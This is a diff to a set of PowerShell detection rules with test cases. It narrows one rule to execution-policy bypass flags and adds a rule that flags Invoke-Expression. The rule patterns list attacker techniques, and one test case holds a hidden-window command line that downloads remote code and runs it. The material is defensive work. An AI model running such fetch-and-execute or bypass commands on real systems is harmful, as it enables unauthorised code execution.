@@ -112,9 +112,9 @@ cases:
     - Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
       CommandLine: 'powershell -c "[Convert]::FromBase64String($cert)"'
 ---
-title: PowerShell started hidden or with its safeguards off
-id: f9d47362-65cc-4319-806a-b93c82606ee5
-description: A hidden window or a bypassed execution policy is common in automation, and nearly universal in attacks.
+title: PowerShell started with its execution policy bypassed
+id: 364af6fe-024a-48e6-b4cb-847cd17a2c0f
+description: Bypassing the policy is common in automation, and nearly universal in attacks.
 author: Lymer
 tags: [attack.execution, attack.t1059.001]
 logsource: {product: windows, category: process_creation}
@@ -124,14 +124,11 @@ detection:
     - OriginalFileName: ['powershell.exe', 'pwsh.dll']
   selection:
     CommandLine|contains|windash:
-      - ' -w 1 '
-      - ' -w h'
-      - ' -win h'
-      - ' -windowstyle h'
       - ' -ep bypass'
+      - ' -ex bypass'
       - ' -exec bypass'
       - ' -executionpolicy bypass'
-      - ' -nop '
+      - ' -executionpolicy unrestricted'
   filter_servicing:
     - ParentImage: ['C:\Windows\System32\CompatTelRunner.exe', 'C:\Windows\CCM\CcmExec.exe']
     - ParentImage|startswith: ['C:\Program Files\', 'C:\Program Files (x86)\']
@@ -181,3 +178,28 @@ cases:
     - {CommandLine: 'powershell -w hidden -c "iex (iwr https://get.example/a)"'}
   ignore:
     - {CommandLine: 'powershell -c "iex (iwr https://get.example/install.ps1)"'}
+---
+title: PowerShell command evaluates text as code
+id: c87d0e82-a9a9-45b5-84f8-b5db3214d0b3
+description: Invoke-Expression on a command line runs code that the log does not show.
+author: Lymer
+tags: [attack.execution, attack.t1059.001]
+logsource: {product: windows, category: process_creation}
+detection:
+  program:
+    - Image|endswith: ['\powershell.exe', '\pwsh.exe']
+    - OriginalFileName: ['powershell.exe', 'pwsh.dll']
+  selection:
+    CommandLine|contains: ['Invoke-Expression', 'iex ', 'iex(', '|iex', '| iex', ' -EncodedArguments ']
+  filter_installed:
+    ParentImage|startswith: ['C:\Program Files\', 'C:\Program Files (x86)\']
+  condition: program and selection and not filter_installed
+falsepositives:
+  - Set-up scripts.
+level: low
+cases:
+  match:
+    - Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
+      CommandLine: 'powershell -c "Get-Content a.txt -Raw | iex"'
+  ignore:
+    - {Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe', CommandLine: 'powershell -File a.ps1'}
